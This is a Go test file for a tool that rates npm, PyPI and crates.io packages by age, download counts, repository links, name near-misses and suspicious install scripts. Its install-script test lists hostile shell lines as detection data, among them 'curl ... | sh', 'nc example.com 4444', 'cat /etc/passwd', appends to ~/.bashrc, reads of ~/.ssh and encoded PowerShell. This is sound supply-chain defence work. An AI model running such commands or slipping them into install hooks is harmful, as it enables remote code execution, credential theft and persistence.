package registry

import (
	"cmp"
	"encoding/json"
	"errors"
	"strings"
	"testing"

	"github.com/pawl/pawl/internal/policy/config"
)

func TestVerdicts(t *testing.T) {
	const (
		fetches = withRepo + `, "scripts": {"postinstall": "curl https://example.com/a -o a"}`
		source  = `"home_page": null, "project_urls": {"Source": "https://example.com/acme"}`
		absent  = "SLOP does-not-exist"
	)
	good := npmDocument(longAgo, withRepo)
	for _, c := range []struct {
		name, arg, document, count, want string
		ecosystem                        Ecosystem
		thresholds                       config.Packages
	}{
		{name: "a new release of an old package", document: good, want: "OK"},
		{name: "that release pinned", arg: "acme@2.0.0", document: good, want: "SUS too-new"},
		{name: "old version", arg: "acme@v1.0.0", document: good, want: "SUS deprecated"},
		{name: "tag", arg: "acme@legacy", document: good, want: "SUS deprecated"},
		{name: "latest", arg: "acme@latest", document: good, want: "OK"},
		{name: "range", arg: "acme@1", document: good, want: "SUS deprecated"},
		{name: "range that takes the latest", arg: "acme@>=1", document: good, want: "OK"},
		{name: "alias", arg: "other@npm:acme@^2", document: good, want: "OK"},
		{name: "unknown version", arg: "acme@3.0.0", document: good, want: absent},
		{name: "unknown tag", arg: "acme@nightly", document: good, want: absent},
		{name: "unmet range", arg: "acme@^3", document: good, want: absent},
		{name: "404", arg: "exppress-absent", want: absent},
		{name: "error body", document: `{"error": "Not found"}`, want: absent},
		{name: "unpublished", document: `{"time": {"created": "` + longAgo + `", "unpublished": {"versions": ["1.0.0"]}}}`, want: absent},
		{name: "exactly old enough", document: npmDocument("2026-05-02T12:00:00Z", withRepo), count: "1000", want: "OK"},
		{name: "just short", document: npmDocument("2026-05-02T12:00:01Z", withRepo), count: "999", want: "SUS too-new low-downloads"},
		{name: "from the future", document: npmDocument("2030-01-01T00:00:00Z", withRepo), want: "SUS too-new"},
		{name: "bad date", document: npmDocument("soon", withRepo), want: "SUS unknown-age"},
		{name: "mirror without created", document: strings.NewReplacer("created", "0.0.1", `"1.0.0": "`+longAgo+`",`, "").Replace(good), want: "OK"},
		{name: "no count", document: good, count: "null", want: "SUS unknown-downloads"},
		{name: "no repository", document: npmDocument(longAgo, `"deprecated": false`), want: "SUS no-repository"},
		{name: "thresholds off", document: npmDocument(longAgo, ""), count: "null", thresholds: config.Packages{MinAgeDays: 1}, want: "OK"},
		{name: "script of an established package", document: npmDocument(longAgo, fetches), want: "SUS suspicious-postinstall"},
		{name: "script of a new one", document: npmDocument(yesterday, fetches), want: "SLOP too-new suspicious-postinstall"},
		{name: "script of a little used one", document: npmDocument(longAgo, fetches), count: "3", want: "SLOP low-downloads suspicious-postinstall"},
		{name: "script and no count", document: npmDocument(longAgo, fetches), count: "null", want: "SUS unknown-downloads suspicious-postinstall"},
		{name: "near miss", arg: "exppress", document: good, want: "SUS near-miss"},

		{name: "established", ecosystem: PyPI, arg: "Acme[extra]>=1", document: pypiDocument(source), want: "OK"},
		{name: "padded version", ecosystem: PyPI, arg: "acme==1.0.0", document: pypiDocument(source), want: "OK"},
		{name: "new release", ecosystem: PyPI, arg: "acme@2.0.0", document: pypiDocument(source), want: "SUS too-new"},
		{name: "release without files", ecosystem: PyPI, arg: "acme@0.1", document: pypiDocument(source), want: "SUS unknown-age"},
		{name: "unknown version", ecosystem: PyPI, arg: "acme@9", document: pypiDocument(source), want: absent},
		{name: "home page", ecosystem: PyPI, document: pypiDocument(`"home_page": "https://example.com", "project_urls": null`), want: "OK"},
		{name: "other label", ecosystem: PyPI, document: pypiDocument(`"project_urls": {"Source Code": "https://example.com"}`), want: "OK"},
		{name: "no repository", ecosystem: PyPI, document: pypiDocument(`"home_page": "UNKNOWN"`), want: "SUS no-repository"},
		{name: "404", ecosystem: PyPI, want: absent},

		{name: "rounds up to the threshold", ecosystem: Crates, document: crateDocument("12851"), want: "OK"},
		{name: "rounds down", ecosystem: Crates, document: crateDocument("12850"), want: "SUS low-downloads"},
		{name: "no count", ecosystem: Crates, document: crateDocument("null"), want: "SUS unknown-downloads"},
		{name: "pinned", ecosystem: Crates, arg: "acme@2.0.0", document: crateDocument("90000"), want: "SUS too-new"},
		{name: "range", ecosystem: Crates, arg: "acme@2", document: crateDocument("90000"), want: "OK"},
		{name: "unknown version", ecosystem: Crates, arg: "acme@1.0.1", document: crateDocument("90000"), want: absent},
		{name: "404", ecosystem: Crates, want: absent},
	} {
		request, err := ParseRequest(cmp.Or(c.ecosystem, NPM), cmp.Or(c.arg, "acme"))
		if err != nil {
			t.Fatal(err)
		}
		replies := map[string]string{countPath + request.Name: `{"downloads": ` + cmp.Or(c.count, "50000") + `, "package": "acme"}`}
		if c.document != "" {
			replies[map[Ecosystem]string{NPM: "/" + request.Name, PyPI: "/pypi/acme/json", Crates: "/api/v1/crates/acme"}[request.Ecosystem]] = c.document
		}
		s := serve(t, documents(replies))
		request.Registry = s.URL + "/"
		if got := checkOne(t, newChecker(t, Options{DownloadsAPI: s.URL, Thresholds: c.thresholds}), request); summary(got) != c.want {
			t.Errorf("%s, %s: got %s (%s), want %s", request.Ecosystem, c.name, summary(got), got.Why(), c.want)
		}
	}
}

func TestAssumedIsKept(t *testing.T) {
	s := serve(t, documents(map[string]string{"/api/v1/crates/good": crateDocument("90000"), "/api/v1/crates/rare": crateDocument("1")}))
	for name, want := range map[string]Verdict{"good": Assumed, "rare": Sus, "absent": Slop} {
		got := checkOne(t, newChecker(t, Options{}), Request{Ecosystem: Crates, Name: name, Registry: s.URL, Assumed: true})
		if got.Verdict != want || !got.Assumed {
			t.Errorf("%s: got %s, assumed %v; want %s", name, got.Verdict, got.Assumed, want)
		}
	}
}

func TestInstallScripts(t *testing.T) {
	for _, script := range []string{
		"curl -s https://example.com/a | sh", "/usr/bin/wget example.com", `c""url example.com`, "nc example.com 4444", "cat a | bash", "cat a | sh -s -- b",
		"bash -c 'true'", `node -e "require('./a')"`, "node --eval=1", "node -r ./a.js -e 1", "python3 -c pass", `eval "$A"`, "echo YQ== | base64 -d", "base64 --decode a",
		"cat /etc/passwd", "cp a ~/.profile", `cp a "$HOME/b"`, "node ../../a.js", "echo a > /tmp/b", "echo a >> ~/.bashrc", "powershell -enc AAAA",
		"if exist a (curl example.com) else (echo b)", "npm run setup", "true && env A=1 curl example.com", "echo $(curl example.com)",
		"(echo a) > /tmp/b", "{ echo a; } >> ~/.bashrc", "> /etc/a", "for f in a ~/.ssh/b; do cat $f; done", "cat {a,/etc/passwd}",
	} {
		for _, hook := range []string{"preinstall", "install", "postinstall"} {
			if got := suspectScripts(map[string]string{hook: script, "setup": "wget example.com"}); !strings.HasPrefix(got, "its "+hook+" script ") {
				t.Errorf("%s %q: got %q", hook, script, got)
			}
		}
	}
	for _, script := range []string{
		"node install.js", "node install.js -p linux", "node-gyp rebuild", "prebuild-install || node-gyp rebuild", "husky install", "sh scripts/build.sh",
		"echo 'See https://example.com/etc/../curl'", "node a.js https://example.com/a", "node a.js >/dev/null 2>&1 || exit 0", "node scripts/evaluate.js",
		"npm run postinstall", "ncc build", "echo add it to ~/.profile", "tsc -p .", "node ./sync.js",
	} {
		if got := suspectScripts(map[string]string{"postinstall": script, "test": "curl example.com"}); got != "" {
			t.Errorf("%q: got %q", script, got)
		}
	}
}

func TestParseRequest(t *testing.T) {
	if got, err := ParseRequest(NPM, "@acme/text@1.0.0"); err != nil || got.Name != "@acme/text" || got.Version != "1.0.0" {
		t.Errorf("got %+v, %v", got, err)
	}
	for _, text := range []string{"./a", "..", "acme/text", "a@file:../a", "git+https://example.com/a.git", "git@example.com:a/b", "a.tgz", "@a/b/../c"} {
		for _, ecosystem := range []Ecosystem{NPM, PyPI, Crates} {
			if _, err := ParseRequest(ecosystem, text); !errors.Is(err, ErrNotFromRegistry) {
				t.Errorf("%s %q: got %v", ecosystem, text, err)
			}
		}
	}
}

func FuzzReplies(f *testing.F) {
	f.Add(npmDocument(longAgo, withRepo+`, "scripts": {"install": "node a.js"}`), "^1")
	f.Add(pypiDocument(`"home_page": "a"`), "1.0")
	f.Add(crateDocument("5"), "2")
	f.Fuzz(func(t *testing.T, body, version string) {
		for _, reply := range []interface{ read(string) (record, error) }{new(packument), new(pypiProject), new(crateReply)} {
			if json.Unmarshal([]byte(body), reply) != nil {
				continue
			}
			found, err := reply.read(version)
			found.failure = err
			got := judge(Request{Ecosystem: Crates, Name: "a"}, found, config.DefaultPackages(), today)
			if got.Verdict == OK && (err != nil || got.AgeDays == nil) || (got.Verdict == OK) != (got.Why() == "") {
				t.Errorf("got %s (%s) after %v", summary(got), got.Why(), err)
			}
		}
	})
}

func FuzzSettings(f *testing.F) {
	f.Add("@a:registry = \"https://example.com\" ; c\n--extra-index-url=http://example.com ${A}")
	f.Fuzz(func(t *testing.T, text string) {
		for key, value := range parseINI(text) {
			if !strings.Contains(text, key) || !strings.Contains(text, value) {
				t.Errorf("%q = %q is not in the text", key, value)
			}
		}
		for _, index := range pipOptions(text) {
			if !strings.HasPrefix(index.address, "http") {
				t.Errorf("%q is no address", index.address)
			}
		}
		for _, ecosystem := range []Ecosystem{NPM, PyPI, Crates} {
			if request, err := ParseRequest(ecosystem, text); err == nil && request.Name == "" {
				t.Error("accepted a request without a name")
			}
		}
	})
}
